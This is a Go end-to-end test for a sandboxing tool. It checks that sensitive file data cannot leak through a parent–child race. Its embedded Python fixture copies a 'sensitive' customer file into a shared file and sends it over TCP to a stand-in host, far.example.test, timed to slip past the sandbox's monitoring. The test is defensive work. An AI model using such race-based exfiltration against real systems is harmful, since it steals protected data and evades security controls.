package e2e

import (
	"bufio"
	"fmt"
	"strings"
	"testing"

	zaribav1 "github.com/zariba-sandbox/zariba/api/zariba/v1"
	"github.com/zariba-sandbox/zariba/client"
)

// familyRacer is both parent and child. For each line of input, one has a flow open and watches a shared
// file, into which the other copies the sensitive one. The data passes no warden on its way.
const familyRacer = `
import os, socket, subprocess, sys, time
def send(ready):
    box = os.open("box", os.O_RDWR)
    os.ftruncate(box, 0)
    with socket.create_connection(("far.example.test", 7000)) as s:
        s.sendall(b"clean"); s.recv(5); ready()
        for _ in range(10**7):
            if data := os.pread(box, 64, 0): break
        try: s.sendall(data); s.recv(1)
        except OSError: pass
    os.close(box)
def copy():
    box = os.open("box", os.O_WRONLY)
    time.sleep(0.001)  # the warden has just drained the ring
    with open("customers/list", "rb", 0) as f: os.write(box, f.read(64))
    os.close(box)
if sys.argv[1:]:
    for line in sys.stdin:
        send(lambda: print(flush=True)) if line == "send\n" else copy()
        print(flush=True)
    sys.exit()
kid = subprocess.Popen(["/.zariba/init", "run", "--inherit", "python3", "racer.py", "child"], stdin=-1, stdout=-1, bufsize=0)
for line in sys.stdin:
    if line == "child sends\n":
        kid.stdin.write(b"send\n"); kid.stdout.readline(); copy()
    else:
        send(lambda: kid.stdin.write(b"copy\n"))
    kid.stdout.readline()
    print(flush=True)
`

func TestNoByteWinsARaceBetweenParentAndChild(t *testing.T) {
	t.Parallel()
	const races = 100
	w := newWorld(t)
	w.needs("python3")
	n := w.internet()
	far := n.serveTally("far.example.test")
	w.write("customers/list", strings.Repeat("~", 64))
	w.write("box", "")
	w.write("racer.py", familyRacer)
	cmd := w.command("run", "--quiet", "--name=p", n.policy(delegates+"files: {sensitive: [customers]}\nnetwork: {allow: [{host: far.example.test, port: 7000, protocol: tcp}]}"), "--", "python3", "racer.py")
	in, inErr := cmd.StdinPipe()
	out, outErr := cmd.StdoutPipe()
	cmd.Stderr = w.Output()
	w.check(inErr, outErr, cmd.Start())
	parent, replies := client.Local(w.state+"/sandboxes/"+w.of("p", `kind == "sandbox.start"`)[0].Sandbox), bufio.NewReader(out)
	for i := range races {
		_, err := fmt.Fprintln(in, []string{"child sends", "parent sends"}[i%2])
		_, readErr := replies.ReadString('\n')
		released, releaseErr := parent.Release(w.Context(), &zaribav1.ReleaseRequest{Sensitive: true})
		if w.check(err, readErr, releaseErr); fmt.Sprint(released.GetLifted()) != "[sensitive]" {
			t.Fatalf("race %d left %v to lift", i, released.GetLifted())
		}
	}
	w.check(in.Close(), cmd.Wait())
	if leaked, clean := far.leaked.Load(), far.clean.Load(); leaked != 0 || clean != races {
		t.Errorf("the mock got %d bytes of the file, and %d of the %d messages that came before it was read", leaked, clean, races)
	}
}
